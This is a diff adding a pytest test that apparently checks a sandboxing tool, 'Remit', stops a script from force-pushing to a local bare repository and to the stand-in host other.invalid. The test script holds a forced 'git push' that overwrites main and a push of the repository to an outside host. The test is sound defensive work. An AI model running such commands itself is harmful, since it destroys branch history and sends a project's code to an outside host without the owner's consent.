@@ -56,6 +56,20 @@ def test_a_script_fails_harmlessly(begin, home, user):
     assert "may write only in the workspace" in output
 
 
+@pytest.mark.parametrize("user", ["root", "user"] if os.geteuid() == 0 else ["user"])
+def test_a_script_cannot_force_a_push(begin, home, user):
+    script = "git push -f origin HEAD:refs/heads/main; git push -f http://other.invalid/a HEAD\n"
+    talk = begin({"y.sh": script}, as_ordinary_user() if user == "user" else ())
+    origin = home / f"origin-{user}"
+    setup = f"git init -q --bare {origin}; git remote add origin {origin}"
+    subprocess.run(f"{setup}; git commit -q --allow-empty -m a", shell=True, cwd=talk.project)
+    status, output = talk.run("bash y.sh")
+    assert status and "Remit kept this command from other.invalid" in output
+    assert not (origin / "refs/heads/main").exists()
+    subprocess.run(script.partition(";")[0], shell=True, cwd=talk.project, check=True)
+    assert (origin / "refs/heads/main").exists()
+
+
 def test_asking_to_run_outside_is_an_ordinary_approval(begin, home):
     talk = begin({"y.sh": "echo new > ~/Documents/note\n"})
     mark = re.search("`(# .*?)`", talk.run("bash y.sh")[1])[1]
